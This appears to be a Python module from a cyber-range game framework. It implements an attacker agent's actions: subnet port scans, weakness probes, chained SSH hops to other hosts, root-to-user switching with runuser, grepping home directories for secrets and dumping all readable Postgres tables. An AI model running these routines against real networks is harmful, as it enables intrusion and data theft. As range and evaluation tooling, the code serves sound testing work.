"""High-level actions. Each is shell commands run from the seat's host, and uses only what this attacker has found.

It knows the kinds of weakness in the range's catalogue, but not which are planted or where. It installs no program of
its own in the range: to act on a host, it repeats the hops by which it first got there.
"""

import re
from collections import Counter
from collections.abc import Awaitable, Callable, Mapping
from dataclasses import dataclass, field
from typing import Any

from tiltyard.core.agent import Seat
from tiltyard.core.errors import HostError, ToolError, unknown
from tiltyard.core.values import as_text
from tiltyard.games.network.facts import OUTSIDE
from tiltyard.games.network.hosts.hops import FoundAccess, Hop, parse_found_access, search_script, through_hops, unpack
from tiltyard.games.network.layout import program
from tiltyard.games.network.ranges.weakness_kinds import PORTS, Kind
from tiltyard.games.network.seat_view import call_with_retry

STEP_SECONDS = 60
MAX_ACCESS_PATHS = 5000
# Without this, each step would pay for a new login at every hop.
_KEEP_OPEN = "-o ControlMaster=auto -o ControlPersist=60 -o ControlPath=/tmp/ssh-%i-%C"
_AS_ROOT = {
    "found_by": "look",
    "find": '[ "$(id -u)" != 0 ] || ls /home | sed "s/$/ $FROM_ADDRESS/"',
    "use": 'runuser -u "$TO_USER" sh',
}
_TABLES = (
    "SELECT format('TABLE %I', relname) FROM pg_class "
    "WHERE relnamespace = 'public'::regnamespace AND relkind = 'r' AND has_table_privilege(oid, 'SELECT') \\gexec"
)
_COLLECT = f"""grep -rhsI --exclude='.*' --exclude-dir=.ssh GOAL- /root /home /srv
[ ! -S /run/postgresql/.s.PGSQL.5432 ] || {{ [ "$(id -u)" = 0 ] && db-admin || psql -XqAt app; }} <<'SQL'
{_TABLES}
SQL"""


@dataclass(frozen=True)
class AccessPath:
    """A possible way into an account, and the foothold from which it was found. Its tools call it a lead."""

    number: int
    lead: FoundAccess
    origin: str

    @property
    def target(self) -> str:
        return f"{self.lead.user}@{self.lead.address}"


@dataclass(frozen=True)
class Foothold:
    name: str
    address: str = ""
    shell: bool = True
    route: tuple[AccessPath, ...] = ()


@dataclass
class Knowledge:
    """`failures` counts, for each access path's number, the times that it did not work or stopped working."""

    footholds: dict[str, Foothold] = field(default_factory=lambda: {OUTSIDE: Foothold(OUTSIDE)})
    access_paths: list[AccessPath] = field(default_factory=list)
    failures: Counter[int] = field(default_factory=Counter)
    secrets: set[str] = field(default_factory=set)


class Actions:
    def __init__(
        self, seat: Seat, kinds: Mapping[str, Kind], each_command: Callable[[], Awaitable[None]] | None = None
    ) -> None:
        """With `each_command`, commands go one at a time, as at a prompt, and it is awaited between them."""
        self._seat, self._each_command = seat, each_command
        self.kinds = {**kinds, "being root": Kind.model_validate(_AS_ROOT)}
        self.known = Knowledge()
        self._state: dict[str, Any] = {}

    async def scan(self, at: str) -> list[AccessPath]:
        """Port-scans the range, and tests each service that answers for the weaknesses that a scan can find."""
        here = self._foothold(at, shell=True)
        kinds = {name: kind for name, kind in self.kinds.items() if kind.found_by == "scan"}
        ports = ",".join(map(str, dict.fromkeys([PORTS["ssh"], *(kind.ports[0] for kind in kinds.values())])))
        subnets = " ".join((await self._game())["subnets"])
        listing = await self._run(here, [f"python3 -IS - {ports} {subnets} <<'SCAN'\n{program('scan.py')}SCAN"])
        probes = [
            search_script(name, kind, here.address, address)
            for address, port in re.findall(r"^([\d.]+) (\d+)$", listing, re.MULTILINE | re.ASCII)
            for name, kind in kinds.items()
            if str(kind.ports[0]) == port
        ]
        return self._note(here, await self._run(here, probes, following=True))

    async def look_around(self, at: str) -> list[AccessPath]:
        here = self._foothold(at, shell=True)
        kinds = {name: kind for name, kind in self.kinds.items() if kind.found_by == "look"}
        # There is nothing to escalate to on the attacker's own host.
        wanted = {name: kind for name, kind in kinds.items() if here.route or kind.ports}
        searches = [search_script(name, kind, here.address) for name, kind in wanted.items()]
        return self._note(here, await self._run(here, searches))

    async def follow(self, number: int) -> Foothold:
        """Moves to another host, or escalates on one."""
        if not 1 <= number <= len(self.known.access_paths):
            raise ToolError(f"you have no lead {number}. Scan or look around first")
        access_path = self.known.access_paths[number - 1]
        shell = self.kinds[access_path.lead.kind].gives == "shell"
        route = (*self._foothold(access_path.origin).route, access_path)
        there = Foothold(self.name_of(access_path), access_path.lead.address, shell, route)
        await self._run(there, [":" if shell else ""])
        return self.known.footholds.setdefault(there.name, there)

    async def collect(self, at: str) -> int:
        """Reads what this account can, and hands in the secrets. Returns how many were new."""
        here = self._foothold(at)
        data = await self._run(here, [_COLLECT if here.shell else _TABLES])
        found = set(re.findall((await self._game())["secret_pattern"], data)) - self.known.secrets
        for secret in sorted(found):
            await call_with_retry(self._seat, "submit_secret", secret=secret)
            self.known.secrets.add(secret)
        return len(found)

    def name_of(self, access_path: AccessPath) -> str:
        return access_path.target + ("" if self.kinds[access_path.lead.kind].gives == "shell" else "/sql")

    def is_local(self, access_path: AccessPath) -> bool:
        return not self.kinds[access_path.lead.kind].ports

    async def _game(self) -> dict[str, Any]:
        self._state = self._state or await call_with_retry(self._seat, "get_game_state")
        return self._state

    def _foothold(self, name: str, *, shell: bool = False) -> Foothold:
        if name not in self.known.footholds:
            raise ToolError(unknown("foothold", name, self.known.footholds))
        if shell and not self.known.footholds[name].shell:
            raise ToolError(f"{name} is a database session, where you can only collect")
        return self.known.footholds[name]

    def _note(self, here: Foothold, output: str) -> list[AccessPath]:
        access_paths = self.known.access_paths
        have = {each.lead for each in access_paths if each.origin == here.name}
        found_access = [lead for lead in parse_found_access(output) if lead.kind in self.kinds and lead not in have]
        new = [
            AccessPath(n, lead, here.name)
            for n, lead in enumerate(found_access[: MAX_ACCESS_PATHS - len(access_paths)], len(access_paths) + 1)
        ]
        access_paths += new
        return new

    async def _run(self, here: Foothold, commands: list[str], *, following: bool = False) -> str:
        if not self._each_command:
            return await self._run_over_hops(here, "\n".join(commands)) if commands else ""
        output = ""
        for number, command in enumerate(commands):
            if number or following:
                await self._each_command()
            output += await self._run_over_hops(here, command)
        return output

    async def _run_over_hops(self, here: Foothold, script: str) -> str:
        kinds = [self.kinds[each.lead.kind] for each in here.route]
        hops = [
            Hop(kind.use, each.lead.user, each.lead.address, each.lead.secret, kind.gives)
            for kind, each in zip(kinds, here.route, strict=True)
        ]
        stdin = through_hops(hops, script, _KEEP_OPEN).encode()
        done = await self._seat.host.exec(["sh"], env={"HOME": "/root"}, stdin=stdin, timeout=STEP_SECONDS)
        arrivals, output = unpack(as_text(done.stdout))
        if len(arrivals) > len(hops):
            return output
        why = as_text(done.stderr).strip()[-200:] or "no answer"
        if not arrivals:
            raise HostError(f"the attacker's own host did not run the command: {why}")
        broken = here.route[len(arrivals) - 1]
        self.known.failures[broken.number] += 1
        self.known.footholds = {name: each for name, each in self.known.footholds.items() if broken not in each.route}
        raise ToolError(f"lead {broken.number} to {broken.target} failed, and any foothold beyond it is lost: {why}")
